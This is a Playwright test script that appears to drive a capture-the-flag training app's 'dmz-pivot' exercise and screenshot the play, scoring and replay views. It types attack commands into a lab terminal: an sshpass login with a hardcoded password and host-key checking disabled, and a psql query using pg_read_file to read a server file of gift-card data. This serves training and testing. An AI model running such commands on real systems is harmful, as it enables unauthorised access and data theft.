import type { Page } from '@playwright/test';
import { enter, runStatus, terminalOf } from '../../e2e/testing/run-view.ts';
import { button, expect, openExample, type Scene, trustIfAsked } from './scene.ts';

/** Types a command that prints a secret, and submits that. */
async function take(page: Page, goal: string, command: string): Promise<void> {
  const screen = terminalOf(page, 'attacker');
  const lastSecret = async (): Promise<string | undefined> =>
    (await screen.innerText()).match(/[0-9a-f]{32}/g)?.at(-1);
  const before = await lastSecret();
  await screen.click({ force: true });
  await enter(page, 'attacker', command);
  await expect.poll(lastSecret, { timeout: 90_000 }).not.toBe(before);
  await page.getByLabel(`Value for ${goal}`).fill((await lastSecret()) ?? '');
  await page.keyboard.press('Enter');
  await page.getByLabel(`Value for ${goal}`).waitFor({ state: 'detached' });
}

export const challenge: Scene = async (stage) => {
  const { page, shoot } = stage;
  await openExample(stage, 'dmz-pivot');
  await button(page, 'Play…').click();
  await page.getByLabel('Time limit').selectOption('30');
  await shoot('choose');
  await button(page, 'Start').click();
  await trustIfAsked(page);
  await expect(runStatus(page)).toHaveText(/Running|Failed|Kept up/);
  await enter(page, 'attacker', 'export PGPASSWORD=tide-table-47');
  const ssh = 'sshpass -p sunshine ssh -qo StrictHostKeyChecking=no webops@10.80.10.10';
  await take(page, 'web-login', `${ssh} 'cat flag.txt; echo'`);
  const read = "select pg_read_file('/srv/exports/master-card.txt')";
  await take(page, 'gift-cards', `psql -At -h 10.80.20.10 -U shop -c "${read}"`);
  await page.getByLabel('Value for db-shell').focus();
  await shoot('play');
  await button(page, 'Finish and score').click();
  await page.getByText('Record sealed').waitFor();
  await shoot('scored');
  await button(page.locator('.run-outcome'), 'Review').click();
  await page.getByRole('region', { name: 'Score of pivot' }).waitFor();
  await shoot('review');
  await button(
    page.getByRole('region', { name: 'Score of pivot' }),
    'Trace gift-cards in Replay',
  ).click();
  await page.locator('[data-testid=packet-row][aria-current]').waitFor();
  await page.getByTestId('step-packet').first().waitFor();
  await shoot('replay-goal');
};
